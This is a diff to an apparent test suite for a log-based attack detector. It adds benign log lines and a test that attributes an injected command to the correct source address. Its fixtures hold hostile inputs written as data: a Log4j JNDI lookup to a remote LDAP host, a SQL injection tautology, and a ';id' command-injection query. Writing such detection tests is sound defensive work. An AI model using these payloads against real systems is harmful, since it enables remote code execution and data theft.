@@ -53,6 +53,8 @@ describe('attacks', () => {
     app('INFO injected <script src="/app.js"></script> into index.html'),
     app('INFO handled the error page; error=nil'),
     app('sync done, error: none'),
+    app('the threshold for CRITICAL is 90'),
+    JSON.stringify({ msg: 'job queued', priority: 1, level: 0 }),
     sshd('(root) CMD (cd / && run-parts --report /etc/cron.hourly; sleep 5)'),
     access('/search?q=select+a+plan+from+the+list'),
     access('/search?q=credit+union+select+account'),
@@ -69,6 +71,11 @@ describe('attacks', () => {
     // biome-ignore lint/suspicious/noTemplateCurlyInString: this is Log4j's syntax
     expect(await typesIn([access('/', { agent: '${jndi:ldap://203.0.113.9/a}' })])).toEqual(['command_injection']);
     expect(await typesIn([app("WARN no such user: x' OR '1'='1")])).toEqual(['sql_injection']);
+  });
+
+  it('are not blamed on an address in the query', async () => {
+    const { candidates } = await scan([app('INFO 203.0.113.5 GET /ping?ip=192.0.2.1;id 200')]);
+    expect(candidates).toMatchObject([{ source: '203.0.113.5' }]);
   });
 
   it('rank lower when refused, and quote the request that got through', async () => {
